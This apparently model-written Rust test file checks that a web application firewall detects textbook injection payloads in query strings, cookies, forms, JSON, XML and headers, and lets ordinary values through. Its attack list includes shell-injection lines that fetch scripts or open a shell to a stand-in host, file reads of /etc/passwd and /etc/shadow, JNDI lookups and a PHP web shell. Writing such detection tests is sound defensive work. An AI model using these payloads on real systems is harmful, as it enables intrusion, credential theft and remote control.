//! The examples here were written for this project, by a model.

use percent_encoding::{NON_ALPHANUMERIC, utf8_percent_encode};
use rand::rngs::StdRng;
use rand::{RngExt, SeedableRng};
use serde_json::json;

use crate::support::*;

const ALL: &str = "tags.any(['sql', 'xss', 'lfi', 'rfi', 'shi', 'ssti', 'xxe', 'shs', 'cij', 'aps', 'rhi', 'wbs'])";

#[rustfmt::skip]
const ATTACKS: [(&str, &[&str]); 10] = [
    ("sql", &["1' or '1'='1", "1 OR 1=1", "admin'--", "1 UNION SELECT name, password FROM users", "1; DROP TABLE users",
        "' AND SLEEP(5)-- -", "1'/**/UnIoN/**/SeLeCt/**/1,2#", "1\" or \"\"=\"", "1) or (1=1", "'; WAITFOR DELAY '0:0:5'--",
        "1 AND (SELECT COUNT(*) FROM users) > 0", "' AND extractvalue(1,concat(0x7e,version()))--", "1' ORDER BY 3--", "1' or 1",
        "1) or exists(select * from users)", "1 limit 1 offset 1", "char(65)+char(66)"]),
    ("xss", &["<script>alert(1)</script>", "<img src=x onerror=alert(1)>", "<svg/onload=alert(1)>", "\" onmouseover=\"alert(1)",
        "'><iframe src=//a.example>", "javascript:alert(1)", "<a href=\"&#106;avascript:alert(1)\">a</a>", "';alert(1)//",
        "<ScRiPt src=//a.example/a.js>", "<details open ontoggle=alert(1)>", "data:text/html;base64,PHNjcmlwdD4="]),
    ("lfi", &["../../../etc/passwd", "..\\..\\windows\\win.ini", "....//....//secret", "/etc/passwd", "/proc/self/environ",
        "php://filter/convert.base64-encode/resource=index.php", "file:///etc/shadow", "C:\\boot.ini", "images/../../config.php"]),
    ("rfi", &["http://a.example/shell.txt?", "http://192.0.2.1/shell.php", "ftp://192.0.2.1:2121/a.txt", "\\\\a.example\\share\\a.php",
        "data://text/plain;base64,PD9waHAgcGhwaW5mbygpOw=="]),
    ("shi", &["192.0.2.1; cat /etc/passwd", "1;id", "a | whoami", "$(uname -a)", "`id`", "a && curl http://a.example/a.sh",
        "a || sleep 5", ";cat${IFS}/etc/passwd", "; w'h'oa\\mi", "a & ipconfig /all", "a;/bin/sh -i", "a | nc -e /bin/sh a.example 1",
        ";{cat,/etc/passwd}", "192.0.2.1; cat flag.txt", "$(cat flag)", "a && wget a.example/a.sh", "a; nc a.example 4444"]),
    ("ssti", &["{{7*7}}", "${7*7}", "<%= 7*7 %>", "#{7*7}", "{{config.items()}}", "{{''.__class__.__mro__}}", "${jndi:ldap://a.example/a}",
        "${T(java.lang.Runtime).getRuntime()}", "%{(#_memberAccess=1)}", "<#assign a=\"b\"?new()>", "${${lower:j}ndi:dns://a.example}"]),
    ("xxe", &["<!DOCTYPE a [<!ENTITY b SYSTEM \"file:///etc/passwd\">]><a>&b;</a>", "<!DOCTYPE a SYSTEM \"http://a.example/a.dtd\"><a/>",
        "<!DOCTYPE a PUBLIC \"b\" \"http://a.example/a.dtd\"><a/>", "<a xmlns:i=\"http://www.w3.org/2001/XInclude\"><i:include href=\"b\"/></a>"]),
    ("shs", &["() { :; }; /bin/eject", "() { _; } >_[$($())] { id; }"]),
    ("cij", &["<?php system($_GET['c']); ?>", "';phpinfo();//", "eval(base64_decode('aWQ='));", "system('id')",
        "__import__('os').system('id')", "require('child_process').execSync('id')", "O:6:\"Logger\":1:{s:4:\"file\";s:1:\"a\";}"]),
    ("aps", &["%{(#a='multipart/form-data').(#b=1)}", "(#_memberAccess['allowStaticMethodAccess']=true)", "redirect:${1+a}"]),
];

fn encoded(text: &str) -> String {
    utf8_percent_encode(text, NON_ALPHANUMERIC).to_string()
}

fn typed(content_type: &str, body: impl AsRef<[u8]>) -> Request {
    post("/", body).header("Content-Type", content_type)
}

/// The value in every place and encoding, with the field that an event should name.
fn placed(value: &str) -> Vec<(&'static str, Request)> {
    let each = |escape: fn(u32) -> String| value.chars().map(|c| escape(c.into())).collect::<String>();
    let form = "application/x-www-form-urlencoded";
    let part = format!("--b\r\nContent-Disposition: form-data; name=\"a\"\r\n\r\n{value}\r\n--b--\r\n");
    vec![
        ("query.a", get(&format!("/?z=1&a={}", encoded(value)))),
        ("query.a", get(&format!("/?a={}", encoded(&encoded(value))))),
        ("query.a", get(&format!("/?a={}", each(|code| format!("%u{code:04x}"))))),
        ("query.a", get(&format!("/?a={}", encoded(&json!({"b": value}).to_string())))),
        ("cookie.a", get("/").header("Cookie", &format!("z=1; a={}", encoded(value)))),
        ("form.a", typed(form, format!("a=1&a={}", encoded(value).replace("%20", "+")))),
        ("form.a", typed("multipart/form-data; boundary=b", part)),
        ("json.a.b", typed("application/json", json!({"z": [1, {}], "a": [{"b": value}]}).to_string())),
        ("json.a", typed("application/json", format!("{{\"a\": \"{}", each(|code| format!("\\u{code:04x}"))))),
        (
            "json.a",
            typed("application/json", compress::compress("gzip", json!({"a": value}).to_string().as_bytes()))
                .header("Content-Encoding", "gzip"),
        ),
        (
            "xml.a.b",
            typed("text/xml", format!("<?xml version='1.0'?><a><z/><b>{}</b></a>", each(|code| format!("&#{code};")))),
        ),
        ("xml.a", typed("text/xml", format!("<a><![CDATA[{}]]><!-- --><![CDATA[{}]]></a>", &value[..2], &value[2..]))),
        ("xml.a", typed("text/xml", format!("<a b='{}'/>", each(|code| format!("&#x{code:x};"))))),
        ("body", typed("application/graphql", value)),
        ("header.user-agent", get("/").header("User-Agent", value)),
        ("header.referer", get("/").header("Referer", value)),
        ("header.x-api-key", get("/").header("X-Api-Key", value)),
        ("path", get(&format!("/items/{}", encoded(&encoded(value))))),
    ]
}

#[test]
fn every_textbook_example_is_found_in_every_place() {
    let (celwall, _origin) = Celwall::start(&(blocking(ALL) + &rule("The rest", "true", "action: block")));
    let (mut connection, mut expected) = (celwall.connect(), Vec::new());
    for (tag, value) in ATTACKS.iter().flat_map(|(tag, values)| values.iter().map(move |value| (*tag, *value))) {
        // Headers and paths hold URLs by design.
        for (field, request) in
            placed(value).into_iter().filter(|(field, _)| tag != "rfi" || !field.starts_with(['h', 'p']))
        {
            connection.send(&request);
            expected.push((tag, field, value));
        }
    }
    let events = celwall.events(expected.len());
    let is_missed = |((tag, field, _), event): &(&(&str, &str, &str), &serde_json::Value)| {
        // The whole document is looked at before its values.
        let fields = [*field, if *tag == "xxe" { "body" } else { field }];
        !event["detections"]
            .as_array()
            .into_iter()
            .flatten()
            .any(|found| found["tag"] == *tag && fields.iter().any(|field| found["field"] == *field))
    };
    let missed: Vec<_> = expected
        .iter()
        .zip(&events)
        .filter(is_missed)
        .map(|(case, event)| format!("{case:?} {}", event["detections"]))
        .collect();
    assert!(missed.is_empty(), "{}", missed.join("\n"));
    assert_eq!(expected.len(), 1528, "docs/reference/injection.md gives this number");
}

#[test]
fn ordinary_values_pass_in_every_place() {
    let (celwall, _origin) = Celwall::start(&blocking(ALL));
    let mut connection = celwall.connect();
    for value in [
        "Siobhan O'Brien-D'Arcy",
        "Select a size, or ask us; we don't mind",
        "SELECT name, total FROM orders WHERE total > 100 ORDER BY total;",
        "<?php echo esc_html($title); ?>",
        "our system (version 2) is down",
        "result = eval(expression)",
        "call phpinfo() to see the settings",
        "100%{ish} #context @java",
        "rock & roll; cat and dog",
        "a < b and c > d",
        "name|id",
        "filter=red",
        "image/*, video/*",
        "food & more https://a.example",
        "https://a.example/?x=&id",
        "https://a.example/list.php?a=1&b=2",
        "Wait.../what?",
        "Dear {{name}}, you owe ${amount}",
        "eyJhbGciOiJIUzI1NiJ9.e30.a--b_c",
        "2026-12-20T09:30:00+01:00",
        "50% off (today only)!",
        "<b>bold</b>",
        "javascript: the good parts",
        "<p style=\"color:red\">Hi</p>",
        "<style scoped>",
        "<svg width=\"2\"></svg>",
        "PL)&chcE3kwdLQ)IbHV6u3zj",
        "5 > 3 and 2 < 4",
        "5 -- great",
        "Mozilla/5.0 (Linux; Android 14; id; SM-A556E) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/140.0.0.0 Mobile Safari/537.36",
    ] {
        for (field, request) in placed(value) {
            assert_eq!(connection.send(&request).status(), 200, "{value} in {field}: {}", celwall.events(1)[0]);
        }
    }
    // In a path the sentence is not recognised, and in GraphQL the quoted path is an argument of its own.
    for (value, left_out) in [("Run `ls` first.", "path"), ("frame = read_csv(\"../data/a.csv\")", "body")] {
        for (field, request) in placed(value).into_iter().filter(|(field, _)| *field != left_out) {
            assert_eq!(connection.send(&request).status(), 200, "{value} in {field}");
        }
    }
    let page = r#"<!DOCTYPE html PUBLIC "-//W3C//DTD XHTML 1.0//EN" "http://www.w3.org/TR/xhtml1/DTD/a.dtd"><html/>"#;
    assert_eq!(celwall.status(&typed("application/xml", page)), 200);
    assert_eq!(celwall.status(&get("/cdn-cgi/image/onerror=redirect,style=modern/a.png")), 200);
    assert_eq!(celwall.status(&typed("text/plain", r#"<?xml version="1.0" encoding="UTF-8"?><a/>"#)), 200);
    assert_eq!(celwall.status(&get("/").header("Accept", "*/*; q=0.8").header("If-None-Match", "\"1\", \"2\"")), 200);
}

#[test]
fn random_passwords_pass() {
    let (celwall, _origin) = Celwall::start(&blocking(ALL));
    let (mut connection, mut random) = (celwall.connect(), StdRng::seed_from_u64(1));
    let mut sign_in = |password: &str| connection.send(&post("/", format!("password={}", encoded(password)))).status();
    let passwords = (0..5000).map(|_| (0..20).map(|_| random.random_range('!'..='~')).collect::<String>());
    let refused: Vec<_> = passwords.filter(|password| sign_in(password) != 200).collect();
    assert!(refused.len() <= 1, "{refused:?}");
    for unclosed_backtick in ["<%`M|q(xqBo\"xrL_Mp1s", "=oW~IQ=i6<>e2O)x>`ls", "0$pviAFbzWZXyIe\"c`sh"] {
        assert_eq!(sign_in(unclosed_backtick), 200, "{unclosed_backtick}");
    }
    for attack in ["' or '1'='1", "=oW~IQ=i6<>e2O)x>`ls`", "<%= `hostname` %>"] {
        assert_eq!(sign_in(attack), 403, "{attack}");
    }
}

#[test]
fn names_files_and_rare_headers_are_looked_at() {
    let (celwall, _origin) = Celwall::start(&blocking(ALL));
    let upload = "--b\r\nContent-Disposition: form-data; name=a; filename=\"../../a.php\"\r\n\r\nx\r\n--b--\r\n";
    for request in [
        get("/?%3Cscript%3E=1"),
        get("/?host=localhost;id"),
        get("/?page=http://a.example/shell.txt"),
        get("/").header("Accept-Language", "() { :; }; echo"),
        typed("multipart/form-data; boundary=b", upload),
        typed("application/json", r#"{"<script>": 1}"#),
        typed("application/json", r#""\u003cscript\u003e""#),
        typed("text/plain", r#"<?xml version="1.0"?><script/>"#),
        get("/?a=a/*b*/union+select+1,2"),
        typed("image/png", r#"{"a": "1' or '1'='1"}"#),
        get(&format!("/?a={}'+or+'1'='1", "a.".repeat(4000))),
    ] {
        assert_eq!(celwall.status(&request), 403, "{}", request.head());
    }
}

#[test]
fn injected_headers_are_found_outside_the_body() {
    let (celwall, _origin) = Celwall::start(&blocking("tags.exists('rhi')"));
    let (header, response) = ("en%0d%0aSet-Cookie:%20a=b", "en%250d%250a%250d%250aHTTP/1.1%20200%20OK");
    let attacks = [
        get(&format!("/?a={header}")),
        get(&format!("/?a={response}")),
        get("/?a=en%0d%0aLocation:+https://other.example/"),
        get("/").header("Cookie", &format!("a={header}")),
    ];
    assert_eq!(attacks.map(|request| celwall.status(&request)), [403; 4]);
    let ordinary = [
        get("/?address=1+Main+St%0d%0aTown:+Leeds"),
        get("/?details=Lunch%0aLocation:+Room+4%0aX-ray:+no%0aContent-warning:+none"),
        get("/?details=Team+call%0aLocation:+https://meet.example/1"),
        post("/", format!("pasted={header}")),
    ];
    assert_eq!(ordinary.map(|request| celwall.status(&request)), [200; 4]);
}

#[test]
fn web_shells_are_found_by_their_path_and_in_uploads() {
    let exemptions = "exemptions: [{path: /code, field: form.f, tags: [wbs]}]\n";
    let (celwall, _origin) = Celwall::start(&(exemptions.to_owned() + &blocking("tags.exists('wbs')")));
    let upload = |path, name| {
        let part = format!("--b\r\nContent-Disposition: form-data; name=f; filename=\"{name}\"\r\n\r\nx\r\n--b--\r\n");
        post(path, part).header("Content-Type", "multipart/form-data; boundary=b")
    };
    let attacks = [get("/files/c99.php"), upload("/", "a.php"), upload("/", "a.PHP.jpg"), upload("/", ".htaccess")];
    assert_eq!(attacks.map(|request| celwall.status(&request)), [403; 4]);
    let ordinary = [
        get("/seashell.php"),
        get("/?q=c99.php"),
        upload("/", "php.jpg"),
        upload("/", "a.aspect.png"),
        upload("/", "Learning.ASP.NET.pdf"),
        get("/cars/alfa.php"),
        upload("/code", "a.php"),
    ];
    assert_eq!(ordinary.map(|request| celwall.status(&request)), [200; 7]);
}

#[test]
fn an_exemption_covers_one_field_on_one_path_for_its_tags() {
    let exemptions = "exemptions: [{path: /posts/*, field: [form.content, json.*.html], tags: [xss]}, {path: /caf%C3%A9, field: form.a}]\n";
    let (celwall, _origin) = Celwall::start(&(blocking(ALL) + exemptions));
    for (path, body, status) in [
        ("/posts/1", "content=<script>", 200),
        ("/posts/1", "content=<script>&title=<script>", 403),
        ("/posts/1", "content=1+or+1=1", 403),
        ("/posts/1?content=%3Cscript%3E", "", 403),
        ("/caf%C3%A9", "a=<script>", 200),
        ("/comments", "content=<script>", 403),
        ("/posts/../comments", "content=<script>", 403),
    ] {
        assert_eq!(celwall.status(&post(path, body)), status, "{path} {body}");
    }
    for label in ["application/json", "text/plain;charset=UTF-8"] {
        let editing = post("/posts/1", r#"{"post": {"html": "<script>"}}"#).header("Content-Type", label);
        assert_eq!(celwall.status(&editing), 200);
    }
    assert_eq!(
        celwall.events(1)[0]["detections"],
        json!([{"tag": "xss", "field": "form.title", "reason": "script element"}])
    );
}

#[test]
fn a_tag_is_computed_only_if_read_and_blocks_nothing_by_itself() {
    let (celwall, origin) =
        Celwall::start(&format!("rules:\n{}", rule("Watch", "tags.exists('sql')", "action: monitor")));
    let body = "a=1+or+1=1&b=<script>";
    assert_eq!(celwall.status(&post("/", body)), 200);
    assert_eq!((origin.last().text(), &celwall.events(1)[0]["tags"]), (body.into(), &json!(["sql"])));
}

#[test]
fn a_limiter_counts_requests_with_a_content_tag() {
    let (celwall, _origin) =
        Celwall::start(&blocking("request.limit_rate(tag='sql', interval=60, requests=2) and request.path == '/b'"));
    assert_eq!(celwall.statuses(&post("/a", "a=1+or+1=1"), 2), [200, 200]);
    assert_eq!([celwall.status(&post("/b", "a=1")), celwall.status(&post("/b", "a=1+or+1=1"))], [200, 403]);
}

#[test]
fn presets_are_enforced_and_load_once() {
    let config =
        "include: [preset:injection, preset:scanners, preset:ai-crawlers, preset:security-headers, preset:injection]";
    let (celwall, _origin) = Celwall::start(config);
    for request in [get("/?id=1+or+1=1"), get("/.env"), get("/").header("User-Agent", "ClaudeBot/1.0")] {
        assert_eq!(celwall.status(&request), 403, "{}", request.head());
    }
    let response = celwall
        .send(&get("/").header("Reply-Header", "X-Frame-Options: DENY").header("Reply-Header", "X-Powered-By: PHP"));
    let headers = ["x-content-type-options", "x-frame-options", "x-powered-by", "strict-transport-security"];
    assert_eq!(headers.map(|name| response.header(name)), [Some("nosniff"), Some("DENY"), None, None]);
    assert_contains(&Folder::new(config).check().stdout, "18 rules in 1 domain, 0 warnings");
}
